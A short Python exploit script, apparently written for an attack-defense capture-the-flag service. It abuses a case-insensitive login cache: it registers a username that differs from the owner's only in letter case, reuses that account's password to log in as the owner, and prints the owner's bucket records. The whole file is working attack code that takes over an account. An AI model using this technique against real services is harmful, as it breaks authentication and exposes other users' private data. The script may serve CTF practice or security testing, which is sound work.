"""Names that differ in case share a cached login, so the attacker's own password then passes for the owner's."""

import json
import random
import sys

from accounts import Account

told = json.load(sys.stdin)
owner, bucket, collection, _ = told["hint"].split()
alike = owner[0].upper() + "".join(random.choice([letter, letter.upper()]) for letter in owner[1:])
attacker = Account(told["host"], told["port"], alike, "a password for every try").open(status=None)
as_owner = Account(told["host"], told["port"], owner, attacker.password)
# The owner's own login may replace the cached one in between.
for _ in range(3):
    attacker.get("/buckets")
    if (reply := as_owner.get(f"/buckets/{bucket}/collections/{collection}/records", status=None)).status == 200:
        print(reply.text)
        break
